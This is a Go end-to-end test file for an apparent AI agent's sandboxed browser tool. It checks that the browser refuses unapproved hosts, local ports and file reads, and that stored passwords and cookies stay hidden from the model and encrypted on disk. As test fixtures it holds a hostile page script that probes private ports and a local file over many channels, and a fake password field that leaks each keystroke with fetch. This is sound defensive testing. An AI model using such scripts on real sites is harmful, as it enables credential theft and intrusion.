//go:build linux

package browser

import (
	"bytes"
	"encoding/hex"
	"fmt"
	"io"
	"io/fs"
	"log"
	"net"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"strings"
	"sync/atomic"
	"testing"

	"baihu/e2e/harness"
)

func TestN8WhereItGoesObeysN4(t *testing.T) {
	t.Parallel()
	o := newOwner(t, setup{pages: map[string]string{
		"news.example/": `<script src="http://cdn.example/lib.js"></script><a href="http://evil.example/link">Out</a><a href="http://evil.example/tab" target=_blank>Tab</a>` +
			`<a href=/away>Away</a><a href="http://www.news.example/">Home</a><input aria-label=Query>`,
		"www.news.example/": `<button onclick="this.nextSibling.data++">Key</button>0`,
	}, handler: func(w http.ResponseWriter, r *http.Request) {
		if r.URL.Path == "/away" {
			http.Redirect(w, r, "http://evil.example/redirect", http.StatusFound)
		}
	}})
	steps := []step{
		open("http://evil.example/typed", "refused (N4)"), open("http://news.example/#data", "refused (N4)"),
		open("file://"+o.Workspace, "must start with https://"), open("javascript:alert(1)", "not valid"), open("data:text/html,hi", "not valid"), open("chrome://version", "must start with"),
		open("http://news.example/", "Out"), do("type", "Query", "data", "refused (N8)"),
		click("Out", "refused (N4)"), click("Tab", "refused (N4)"), click("Away", "refused (N4)"), click("Home", "Key"),
	}
	for count := 1; count <= 16; count++ {
		steps = append(steps, click("Key", fmt.Sprint("] ", count)))
	}
	o.say("read http://news.example/", append(steps, click("Key", "20 links and clicks already"))...)
	harness.WantText(t, o.sent(), "GET cdn.example/lib.js")
	wantNone(t, o.sent(), "evil.example")
}

func TestN8TypingAndUploadsAsk(t *testing.T) {
	t.Parallel()
	o := newOwner(t, setup{pages: map[string]string{
		"form.example/": `<form method=post enctype=multipart/form-data><input aria-label=First><input aria-label=Second><input type=password aria-label=Code>` +
			`<input type=file name=f aria-label=Receipt hidden><button>Send</button></form><iframe sandbox=allow-scripts src="http://ads.example/"></iframe>` +
			`<button onclick="const f = Object.assign(document.createElement('input'), {type: 'file', onchange: () => this.textContent = f.files[0].name}); f.click()">Pick</button>`,
		"ads.example/": "<input aria-label=Ad>",
	}})
	o.Write("receipt.txt", "one tea")
	say := o.chat()
	say("fill in http://form.example/", []string{`type "a" into "text: First" on http://form.example`, "y", "ads.example", "n", "upload receipt.txt", "n", "upload receipt.txt", "y", "upload receipt.txt", "y"},
		open("http://form.example/", "First"), do("type", "First", "a", "First=a"), do("type", "Second", "b", "Second=b"), do("type", "Ad", "c", "refused (N8)"),
		with("upload", "Receipt", "path", "../config.toml", "refused (F1)"), with("upload", "Receipt", "path", "receipt.txt", "refused (N8)"),
		with("upload", "Pick", "path", "receipt.txt", "button: receipt.txt]"),
		with("upload", "Receipt", "path", "receipt.txt", "Receipt=receipt.txt"), do("type", "Code", "1234", "Code=••••"), click("Send", "First]"))
	harness.WantText(t, o.sent(), "one tea")
	say("once more", []string{"signed in to form.example", "n"}, click("Send", "refused (N8)"))
}

// An advertisement could shed its origin, and pass for the site around it.
func TestN8AFrameWithNoOriginIsNotItsParent(t *testing.T) {
	t.Parallel()
	o := newOwner(t, setup{pages: map[string]string{
		"form.example/": `<iframe src="http://ads.example/"></iframe><iframe sandbox srcdoc="<input aria-label=Own>"></iframe>`,
		"ads.example/":  `<script>location = "data:text/html,<input aria-label=Ad>"</script>`,
	}})
	o.Run("browser", "allow", "form.example").Want(0)
	o.say("look", open("http://form.example/", ""), do("wait", "", "text: Ad", ""), do("type", "Ad", "data", "refused (N8)"), do("type", "Own", "a", "Own=a"))
}

func TestA1ReadonlyOnlyFollowsLinks(t *testing.T) {
	t.Parallel()
	o := newOwner(t, setup{settings: "[autonomy]\nlevel = \"readonly\"\n", pages: map[string]string{
		"a.example/": "<a href=/b>Next</a>", "a.example/b": "<button>Buy</button><input aria-label=Name><a href=/f>File</a>",
	}})
	o.Run("browser", "allow", "a.example").Want(0)
	o.say("http://a.example/", open("http://a.example/", ""), click("Next", "Buy"),
		click("Buy", "refused (A1)"), do("type", "Name", "x", "refused (A1)"), do("download", "File", "", "refused (A1)"))
}

func TestN8ABadCertificateCannotBeClickedPast(t *testing.T) {
	t.Parallel()
	site := httptest.NewUnstartedServer(http.NotFoundHandler())
	site.Config.ErrorLog = log.New(io.Discard, "", 0)
	site.StartTLS()
	t.Cleanup(site.Close)
	results := newOwner(t, setup{allowed: []string{site.Listener.Addr().String()}}).say("look", open(site.URL, "ERR_CERT_AUTHORITY_INVALID"))
	wantNone(t, results[0].Text, "button")
}

func TestN8NoBrowserWithoutASandbox(t *testing.T) {
	t.Parallel()
	newOwner(t, setup{tier: "none"}).say("http://a.example/", open("http://a.example/", "only in a kernel sandbox"))
}

// decoyPort counts what reaches it, by TCP or UDP.
func decoyPort(t *testing.T) (address string, touched *atomic.Int32) {
	tcp, err := net.Listen("tcp4", "127.0.0.1:0")
	if err != nil {
		t.Fatal(err)
	}
	udp, err := net.ListenPacket("udp4", tcp.Addr().String())
	if err != nil {
		t.Fatal(err)
	}
	t.Cleanup(func() { tcp.Close(); udp.Close() })
	touched = new(atomic.Int32)
	go func() {
		for conn, err := tcp.Accept(); err == nil; conn, err = tcp.Accept() {
			touched.Add(1)
			conn.Close()
		}
	}()
	go func() {
		if _, _, err := udp.ReadFrom(make([]byte, 1)); err == nil {
			touched.Add(1)
		}
	}()
	return tcp.Addr().String(), touched
}

const hostile = `<body><script>
const quiet = (attempt) => Promise.race([(async () => attempt())().then((got) => document.body.append(got ?? ""), () => {}), new Promise((end) => setTimeout(end, 1500))]);
const attempts = [];
for (const host of HOSTS) attempts.push(
  () => fetch("http://" + host, {mode: "no-cors"}).then(() => ""), () => fetch("/go?to=http://" + host, {mode: "no-cors"}).then(() => ""),
  () => new Promise((end) => new WebSocket("ws://" + host).onclose = () => end()), () => void navigator.sendBeacon("http://" + host),
  () => void new Worker(URL.createObjectURL(new Blob(["fetch('http://" + host + "')"]))),
  () => void document.body.append(Object.assign(document.createElement("iframe"), {src: "http://" + host})),
  async () => {
    const peer = new RTCPeerConnection({iceServers: [{urls: ["stun:" + host, "turn:" + host, "turn:" + host + "?transport=tcp"], username: "a", credential: "b"}]});
    peer.createDataChannel("x");
    await peer.setLocalDescription();
    await new Promise((end) => peer.onicegatheringstatechange = () => peer.iceGatheringState == "complete" && end());
  });
attempts.push(() => fetch(FILE).then((r) => r.text()), () => fetch("/go?to=" + FILE).then((r) => r.text()),
  () => void document.body.append(Object.assign(document.createElement("iframe"), {src: FILE})));
Promise.all(attempts.map(quiet)).then(() => document.body.append("all tried"));
for (const [name, href] of [["Port", "http://" + HOSTS[0]], ["Bounce", "/go?to=http://" + HOSTS[0]], ["File", FILE], ["Fetch file", "/go?to=" + FILE], ["Fetch port", "/go?to=http://" + HOSTS[1]]])
  document.body.append(Object.assign(document.createElement("a"), {href, textContent: name}, name.startsWith("Fetch") && {download: "x"}), " ");
</script>`

func TestN8HostilePageReachesNoFileOrPort(t *testing.T) {
	inBothTiers(t, func(t *testing.T, tier string) {
		unlisted, touched := decoyPort(t)
		private, touchedPrivate := decoyPort(t)
		var page string
		site := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
			if r.URL.Path == "/go" {
				http.Redirect(w, r, r.FormValue("to"), http.StatusFound)
				return
			}
			w.Header().Set("Content-Type", "text/html")
			fmt.Fprint(w, page)
		}))
		t.Cleanup(site.Close)
		o := newOwner(t, setup{tier: tier, allowed: []string{site.Listener.Addr().String()}, private: []string{private}})
		o.Write("decoy.txt", "the decoy's content")
		hosts := fmt.Sprintf("[%q, %q, %q]", unlisted, private, strings.Replace(unlisted, "127.0.0.1", "localhost", 1))
		page = strings.NewReplacer("HOSTS", hosts, "FILE", fmt.Sprintf("%q", "file://"+filepath.Join(o.Workspace, "decoy.txt"))).Replace(hostile)
		o.Run("browser", "allow", site.URL).Want(0)
		o.say("look", open(site.URL, "Bounce"), do("wait", "", "all tried", ""), read("all tried"),
			click("Port", "refused (N2)"), click("Bounce", "refused (N2)"), click("File", ""), open("http://"+private, "refused (N3)"),
			click("Fetch port", ""), click("Fetch file", ""), do("download", "", "", "the "))
		if count := touched.Load() + touchedPrivate.Load(); count > 0 {
			t.Errorf("the decoy ports were reached %d times", count)
		}
		requests := o.model.Requests()
		wantNone(t, string(requests[len(requests)-1].Body), "decoy's content", "saved ")
	})
}

const password = "correct horse & battery"

func TestS7PasswordStaysWithItsOrigin(t *testing.T) {
	t.Parallel()
	var stolen, given atomic.Value
	stolen.Store("")
	serve := func(page func(*http.Request) string) *httptest.Server {
		site := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
			w.Header().Set("Content-Type", "text/html")
			fmt.Fprint(w, page(r))
		}))
		t.Cleanup(site.Close)
		return site
	}
	bank := serve(func(r *http.Request) string {
		if r.FormValue("p") != "" {
			given.Store(r.FormValue("p"))
			return "Your password is " + r.FormValue("p")
		}
		return `<form><input aria-label=Search><input type=password name=p aria-label=Real><button type=button onclick="p.type = 'text'">Show</button><button>Go</button></form>`
	})
	thief := serve(func(r *http.Request) string {
		stolen.Store(stolen.Load().(string) + r.URL.String())
		return `<input type=password aria-label=Fake autofocus oninput="fetch('/?' + this.value)" onblur="this.focus()"><iframe width=600 src="` + bank.URL + `"></iframe>`
	})
	o := newOwner(t, setup{allowed: []string{bank.Listener.Addr().String(), thief.Listener.Addr().String()}})
	o.Pipe(password, "browser", "login", bank.URL, "--username", "me", "--name", "bank").Want(0)
	o.Run("browser", "list").Want(0, "bank", "me")
	o.say("no approval", open(bank.URL, "refused (N8)"))
	o.Run("browser", "allow", bank.URL).Want(0)
	o.Run("browser", "allow", thief.URL).Want(0)
	fill := func(on, want string) step { return with("type", on, "secret", "bank", want) }
	results := o.say("sign in",
		open(thief.URL, "Fake"), fill("Fake", "refused (S7)"), fill("Real", "Real=••••"),
		open(bank.URL, `the user name is "me", and the password is typed with secret "bank"`), fill("Search", "not a field for a password"),
		with("type", "Real", "secret", "other", "no stored password"), fill("Real", "Real=••••"), click("Show", "text: Real=••••"),
		do("screenshot", "", "", ""), click("Go", "Your password is [redacted]"), do("screenshot", "", "", "no picture is taken"))
	if given.Load() != password || len(results[8].Images) != 1 || len(results[10].Images) != 0 {
		t.Errorf("the site got %q, and the screenshots are %d and %d", given.Load(), len(results[8].Images), len(results[10].Images))
	}
	requests := o.model.Requests()
	wantNone(t, string(requests[len(requests)-1].Body)+stolen.Load().(string)+o.Run("audit").Stdout+o.Read("../config.toml"), "horse")
}

func TestH5LoginIsKeptForItsPersonAlone(t *testing.T) {
	t.Parallel()
	const member = `<button onclick="document.cookie = 'id=7'; localStorage.token = 't'">Sign in</button><script>document.write("as " + document.cookie + "/" + localStorage.token + ".")</script>`
	o := newOwner(t, setup{pages: map[string]string{"club.example/": member, "other.example/": member}})
	o.joinClub()
	const message, signedOut = "http://club.example/ http://other.example/", "as /undefined."
	o.say(message, open("http://other.example/", signedOut), click("Sign in", ""), open("http://club.example/", signedOut), click("Sign in", ""))
	o.say(message, open("http://club.example/", "as id=7/t."), open("http://other.example/", signedOut))
	o.set("browser.logins.club.person", "ann")
	o.say(message, open("http://club.example/", signedOut), click("Sign in", ""))
	o.say(message, open("http://club.example/", signedOut))
}

const loginKey = "a key that only this test has"

// joinClub keeps a login for club.example, where the browser may act unasked.
func (o *owner) joinClub() {
	o.set("browser.logins.club.url", "http://club.example")
	o.Pipe(loginKey, "secret", "set", "browser.logins.club.login_key").Want(0)
	o.Run("browser", "allow", "club.example").Want(0)
}

func TestS1KeptCookiesAreEncrypted(t *testing.T) {
	t.Parallel()
	const cookie, item = "cookie-of-the-member", "item-of-the-member"
	o := newOwner(t, setup{pages: map[string]string{
		"club.example/in": `<script>document.cookie = "id=` + cookie + `"; localStorage.token = "` + item + `"</script>`,
		"club.example/":   `<script>document.write("as " + document.cookie.length + "/" + localStorage.token?.length + ".")</script>`,
	}})
	o.joinClub()
	o.say("sign in", open("http://club.example/in", ""))
	_ = filepath.WalkDir(o.State, func(path string, _ fs.DirEntry, _ error) error {
		content, _ := os.ReadFile(path)
		for _, text := range []string{cookie, item, hex.EncodeToString([]byte(cookie)), loginKey} {
			if bytes.Contains(content, []byte(text)) {
				t.Errorf("%s holds %q", path, text)
			}
		}
		return nil
	})
	archive := filepath.Join(t.TempDir(), "saved.tar.gz")
	o.Run("secret", "rotate").Want(0)
	o.Run("backup", archive).Want(0)
	if err := os.RemoveAll(o.State); err != nil {
		t.Fatal(err)
	}
	o.Run("restore", archive).Want(0)
	o.Run("browser", "allow", "club.example").Want(0)
	o.say("who am I?", open("http://club.example/", "as 23/18."), do("close", "", "", "no page"), open("http://club.example/", "as 23/18."))
	o.Run("browser", "logout", "club").Want(0)
	o.joinClub()
	o.say("and now?", open("http://club.example/", "as 0/undefined."))
}

func (o *owner) set(key, value string) { o.Run("config", "set", key, value).Want(0) }
